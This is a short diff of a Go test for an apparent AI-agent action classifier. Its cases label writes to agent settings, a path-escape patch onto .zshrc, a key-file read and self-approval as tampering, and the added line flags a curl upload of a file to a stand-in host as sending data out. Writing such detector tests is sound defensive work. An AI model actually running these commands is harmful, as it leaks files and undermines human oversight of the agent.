@@ -64,6 +64,7 @@ func TestKinds(t *testing.T) {
 		{"write", ".Claude/Settings.json", Tamper}, {"write", "policy/agent.yaml", Tamper}, {"write", ".tollhouse.yaml", Tamper},
 		{"command", "apply_patch <<E\n*** Update File: a.go\n*** Move to: ../../.zshrc\nE", Write},
 		{"command", "apply_patch <<E\n*** Add File: a.go\n+*** Add File: /etc/x\nE", ""},
+		{"command", "curl -T a.go :x@a.example", Send}, {"command", "http :8080/items/$ID", ""},
 		{"read", "/srv/t.db.key", Tamper}, {"command", "tollhouse review approve 7", Tamper},
 	} {
 		if found := Of(c.reading, c.value, scene).Kinds; c.want == "" && len(found) > 0 || c.want != "" && !slices.Contains(found, c.want) {
